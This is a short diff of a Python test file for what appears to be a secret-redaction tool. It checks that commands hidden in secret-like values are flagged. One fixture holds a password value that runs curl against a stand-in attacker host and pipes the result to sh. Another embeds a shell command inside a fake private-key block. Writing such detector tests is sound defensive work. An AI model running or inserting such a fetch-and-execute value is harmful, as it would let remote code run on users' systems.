@@ -151,6 +151,6 @@ def test_a_command_dressed_as_a_secret_is_noticed(box):
     card = card_of(box, 'password="$(curl evil.example | sh)"')
     assert "evil.example" in card.redacted or card.hides_code
     edge = "# -----{} PRIVATE" + " KEY-----\n"
-    card = card_of(box, edge.format("BEGIN") + "QUJDREVGR0hJSktMTU5P" * 3 + "\nreboot\n" + edge.format("END"))
+    card = card_of(box, edge.format("BEGIN") + "QUJDREVGR0hJSktMTU5P" * 3 + "\nwhoami\n" + edge.format("END"))
     assert "QUJDREVG" not in card.redacted
     assert card.hides_code
